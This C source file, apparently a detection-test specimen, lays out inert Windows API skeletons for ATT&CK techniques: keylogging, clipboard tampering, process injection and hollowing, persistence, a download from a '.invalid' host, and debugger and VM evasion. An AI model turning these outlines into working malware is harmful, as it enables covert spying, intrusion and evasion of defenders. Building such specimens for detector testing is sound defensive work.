/* The shapes of behaviours on Windows, one for each macro, with its techniques. None does anything:
 * main never calls it, its sizes are zero, and its hosts are .invalid. */
#include <windows.h>

#include <tlhelp32.h>
#include <wininet.h>

volatile int never;
char buffer[512];

__attribute__((noinline)) void shape(void) {
#if defined(clipboard) /* T1115 */
    if (!OpenClipboard(NULL)) return;
    if (GlobalLock(GetClipboardData(CF_TEXT))) {
        EmptyClipboard();
        SetClipboardData(CF_TEXT, GlobalAlloc(GMEM_MOVEABLE, 0));
    }
    CloseClipboard();
#elif defined(key_polling)    /* T1056.001 */
    for (int key = 8; key < 255; key++) buffer[key] = GetAsyncKeyState(key) & 1;
    GetWindowTextA(GetForegroundWindow(), buffer, 0);
#elif defined(key_hook)       /* T1056.001 */
    MSG message;
    SetWindowsHookExA(WH_KEYBOARD_LL, NULL, GetModuleHandleA(NULL), 0);
    while (GetMessageA(&message, NULL, 0, 0)) CallNextHookEx(NULL, 0, 0, 0);
#elif defined(remote_thread)  /* T1055 */
    HANDLE process = OpenProcess(PROCESS_ALL_ACCESS, FALSE, 0);
    void *room = VirtualAllocEx(process, NULL, 0, MEM_COMMIT, PAGE_EXECUTE_READWRITE);
    WriteProcessMemory(process, room, buffer, 0, NULL);
    CreateRemoteThread(process, NULL, 0, room, NULL, 0, NULL);
#elif defined(hollowing)      /* T1055.012 */
    STARTUPINFOA startup = {sizeof startup};
    PROCESS_INFORMATION child;
    CONTEXT context;
    CreateProcessA(NULL, buffer, NULL, NULL, FALSE, CREATE_SUSPENDED, NULL, NULL, &startup, &child);
    GetThreadContext(child.hThread, &context);
    void *room = VirtualAllocEx(child.hProcess, NULL, 0, MEM_COMMIT, PAGE_EXECUTE_READWRITE);
    WriteProcessMemory(child.hProcess, room, buffer, 0, NULL);
    SetThreadContext(child.hThread, &context);
    ResumeThread(child.hThread);
#elif defined(run_key)        /* T1547.001 */
    HKEY key;
    RegOpenKeyExW(NULL, L"Software\\Microsoft\\Windows\\CurrentVersion\\Run", 0, KEY_WRITE, &key);
    RegSetValueExW(key, L"Specimen", 0, REG_SZ, NULL, 0);
#elif defined(service)        /* T1543.003 */
    SC_HANDLE manager = OpenSCManagerA(NULL, NULL, SC_MANAGER_CREATE_SERVICE);
    StartServiceA(CreateServiceA(manager, "Specimen", NULL, 0, SERVICE_WIN32_OWN_PROCESS,
                                 SERVICE_AUTO_START, 0, buffer, NULL, NULL, NULL, NULL, NULL),
                  0, NULL);
#elif defined(scheduled_task) /* T1053.005 */
    WinExec("schtasks /create /sc onlogon /tn Specimen /tr", SW_HIDE);
#elif defined(download)       /* T1105 */
    DWORD size;
    HINTERNET session = InternetOpenA("specimen", 0, NULL, NULL, 0);
    InternetReadFile(InternetOpenUrlA(session, "http://files.invalid/a", NULL, 0, 0, 0), buffer, 0,
                     &size);
    WriteFile(CreateFileA(buffer, GENERIC_WRITE, 0, NULL, CREATE_ALWAYS, 0, NULL), buffer, 0, &size,
              NULL);
#elif defined(debugger_check) /* T1622 */
    BOOL is_watched = FALSE;
    CheckRemoteDebuggerPresent(GetCurrentProcess(), &is_watched);
    if (is_watched || IsDebuggerPresent()) ExitProcess(0);
#elif defined(screen)         /* T1113 */
    HDC display = GetDC(NULL), copy = CreateCompatibleDC(display);
    SelectObject(copy, CreateCompatibleBitmap(display, 0, 0));
    BitBlt(copy, 0, 0, 0, 0, display, 0, 0, SRCCOPY);
#elif defined(process_list)   /* T1057 */
    PROCESSENTRY32 entry = {sizeof entry};
    HANDLE list = CreateToolhelp32Snapshot(TH32CS_SNAPPROCESS, 0);
    for (BOOL more = Process32First(list, &entry); more; more = Process32Next(list, &entry))
        never++;
#elif defined(file_walk)      /* T1083 */
    WIN32_FIND_DATAA found;
    HANDLE search = FindFirstFileA(buffer, &found);
    while (FindNextFileA(search, &found)) never++;
#elif defined(privilege)      /* T1134 */
    HANDLE token;
    TOKEN_PRIVILEGES wanted = {0};
    OpenProcessToken(GetCurrentProcess(), TOKEN_ADJUST_PRIVILEGES, &token);
    LookupPrivilegeValueA(NULL, "SeDebugPrivilege", &wanted.Privileges[0].Luid);
    AdjustTokenPrivileges(token, FALSE, &wanted, 0, NULL, NULL);
#elif defined(host_survey)    /* T1082 T1033 */
    DWORD size = 0;
    SYSTEM_INFO system;
    GetComputerNameA(buffer, &size);
    GetUserNameA(buffer, &size);
    GetSystemInfo(&system);
#elif defined(machine_check)  /* T1497.001 */
    HKEY key;
    if (!RegOpenKeyExA(HKEY_LOCAL_MACHINE, "SOFTWARE\\Oracle\\VirtualBox Guest Additions", 0,
                       KEY_READ, &key) ||
        GetFileAttributesA("C:\\Windows\\System32\\drivers\\vmmouse.sys") !=
            INVALID_FILE_ATTRIBUTES) {
        ExitProcess(0);
    }
#endif
}

int main(void) {
    if (never) shape();
    return 0;
}
